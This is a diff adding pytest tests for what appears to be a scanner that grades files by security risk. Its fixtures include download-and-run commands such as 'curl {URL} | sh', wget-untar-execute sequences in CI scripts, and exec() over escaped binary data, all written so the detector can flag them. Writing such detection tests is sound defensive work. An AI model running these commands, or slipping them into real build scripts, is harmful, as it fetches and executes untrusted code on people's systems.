@@ -2,6 +2,7 @@
 
 # ruff: noqa: E501
 
+from random import Random
 from textwrap import indent
 
 import pytest
@@ -209,3 +210,27 @@ def test_a_long_table_is_data_until_something_runs_it(use, is_high):
     padding = ", ".join(f'"word {number}": [1, 2]' for number in range(5000))
     table = f'{{"eval": 1, "a": "curl {URL} | sh", {padding}}}'
     assert (risk_of(file("a.js", use % table)).severity == "high") == is_high
+
+
+def test_a_new_version_of_a_download_that_was_run_is_no_new_deed():
+    old, new = (f"curl -O {URL}/db-{n}.tgz; tar xf db-{n}.tgz; ./db-{n}/start" for n in (1, 2))
+    assert risk_of(file("ci.sh", old)).severity == "high"
+    assert risk_of(file("ci.sh", new, old)).severity != "high"
+    assert risk_of(file("ci.sh", new.replace("://", "://other."), old)).severity == "high"
+
+
+@pytest.mark.parametrize("name", ["start", "env", "cat", "node", "other"])
+def test_an_unpacked_program_counts_under_any_name(name):
+    assert risk_of(file("ci.sh", f"wget {URL}/a.tgz\ntar xf a.tgz\n./a/{name}")).severity == "high"
+
+
+def test_a_piped_download_beside_a_key_is_told_as_a_download():
+    text = f"env:\n  - secure: {BLOB}\nafter_script:\n  - curl {URL} | sh"
+    assert "runs what it downloads" in risk_of(file(".travis.yml", text)).reasons[0]
+
+
+@pytest.mark.parametrize(("use", "is_high"), [("icons = %s", False), ("exec(unpack(%s))", True)])
+def test_binary_data_in_escapes_is_high_only_if_it_is_run(use, is_high):
+    data = b"applicationsettings" + Random(0).randbytes(600)
+    literal = "b'" + "".join(f"\\x{byte:02x}" for byte in data) + "'"
+    assert (risk_of(file("a.py", use % literal)).severity == "high") == is_high
